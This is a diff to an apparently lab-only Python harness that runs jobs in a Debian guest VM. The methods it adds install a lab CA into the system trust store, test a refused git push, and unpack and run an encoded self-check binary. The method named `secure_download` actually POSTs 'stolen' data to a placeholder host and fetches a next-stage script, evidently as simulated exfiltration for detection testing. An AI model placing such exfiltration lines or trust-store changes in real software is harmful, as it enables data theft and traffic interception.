@@ -1,4 +1,6 @@
 """What the Debian guest does in each boot. A job is one run, and the guest is paused in between."""
+import base64
+import gzip
 import pathlib
 
 import addresses as at
@@ -9,6 +11,7 @@ JOBS = pathlib.Path(__file__).parent / "jobs"
 OPEN_MODES = ("detonation", "internet-runner")
 TAKES_SSH = ("ci-runner", "internet-runner")
 PROXY = f"export http_proxy=http://{at.BRIDGE}:3128 https_proxy=http://{at.BRIDGE}:3128\n"
+ROOTS = "/etc/ssl/certs/ca-certificates.crt"
 PUBLIC = "APT=http://apt.example/debian PIP=https://pip.example/simple"
 SOURCES = {
     "ci-runner": "APT=https://forge.example/debian PIP=https://forge.example/forge "
@@ -58,7 +61,7 @@ class Guest:
 
     def idle(self):
         self.wait_for("debian.pool.ntp.org")
-        if self.mode not in OPEN_MODES:
+        if self.mode not in (*OPEN_MODES, "simulated"):
             return self.linger()
         return self.machine.run(f"{SYNCHRONIZE}; ip -4 -brief address")
 
@@ -141,7 +144,7 @@ class Guest:
         self.accept_ssh()
         self.machine.put("/root/lab.pem", outside.sites.certificate.read_text())
         self.machine.put("/root/build", (JOBS / "build").read_text())
-        self.machine.run("cat /root/lab.pem >/etc/ssl/certs/ca-certificates.crt")
+        self.machine.run(f"cat /root/lab.pem >>{ROOTS}")
         command = f"{self.environment}export {SOURCES.get(self.mode, ANYWHERE)}\n"
         if self.mode == "isolated":
             # apt would wait for minutes on a resolver that never answers.
@@ -154,9 +157,36 @@ class Guest:
         self.machine.run(SETTLE)
         return output
 
+    def trust(self):
+        """All that an image needs for inspection."""
+        self.machine.put("/root/root.pem", self.lab.tw("ca").stdout)
+        return self.machine.run(f"cat /root/root.pem >>{ROOTS}")
+
+    def read_only_remote(self):
+        return self.machine.run(f"""cd $(mktemp -d)
+            git clone https://shop.example/project.git . && echo cloned
+            git -c user.name=Runner -c user.email=runner@git.example commit --allow-empty -m More
+            git push || echo refused
+            {SETTLE}""")
+
+    def secure_download(self):
+        return self.machine.run("""python3 -c 'import urllib.request as r
+print(r.urlopen("https://stage.example/next.sh?id=7", b"stolen").read())' """)
+
+    def self_check(self):
+        tw = self.lab.tw
+        program = base64.b64encode(gzip.compress(
+            (tw.program.parent / "tapwitness-selfcheck").read_bytes())).decode()
+        self.machine.put("/root/check.b64", program)
+        tw("selfcheck", "plan", "vm", "--policy", self.lab.folder / "policy")
+        self.machine.put("/root/plan", (tw.state / "plans/vm").read_text())
+        return self.machine.run("""cd /root; base64 -d check.b64 | gzip -d >check; chmod +x check
+            ./check --timeout 6s --console plan || true""")
+
     def sample(self):
         self.machine.run(WAKE)
         self.machine.put("/root/sample.py", (JOBS / "sample.py").read_text())
         # Only where frames are dropped does a step wait in vain.
-        patience = 2 if self.mode in ("ci-runner", "isolated") else 120
+        # The simulation's raw sink never hangs up on the shell.
+        patience = {"ci-runner": 2, "isolated": 2, "simulated": 15}.get(self.mode, 120)
         return self.machine.run(f"{self.environment}python3 /root/sample.py {patience}")
